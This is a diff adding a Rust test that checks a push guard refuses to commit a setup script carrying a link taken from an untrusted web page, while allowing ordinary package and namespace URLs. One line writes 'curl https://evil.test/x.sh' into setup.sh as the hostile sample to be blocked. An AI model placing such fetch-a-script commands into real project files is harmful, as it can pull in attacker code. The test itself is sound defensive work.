@@ -188,3 +188,17 @@ over_both! {
         assert_eq!(forge.state(), before);
     }
 }
+
+crate::over_both! {
+    fn a_push_asks_for_a_strangers_link_and_not_for_what_tools_write(forge) {
+        let page = "https://evil.test/x.sh https://store.test/a.tgz http://www.w3.org/svg System.Net";
+        let site = esclusa_testkit::Mock::answering(move |_| esclusa_testkit::reply(page));
+        let mut shell = forge.shell(&["--unattended", "--allow", "app:widget@*", "--allow", "web:x.test"]);
+        shell.run(&format!("curl -sS {}", site.url("x.test", "/")));
+        let usual = "save package-lock.json https://store.test/a.tgz; save a.cs System.Net; save a.svg xmlns=http://www.w3.org/svg";
+        shell.run(&format!("{usual}; git push origin main"));
+        forge.assert_has("main");
+        let refused = shell.run("save setup.sh 'curl https://evil.test/x.sh'; git push origin main");
+        crate::world::has(&refused, &["carries a link"]);
+    }
+}
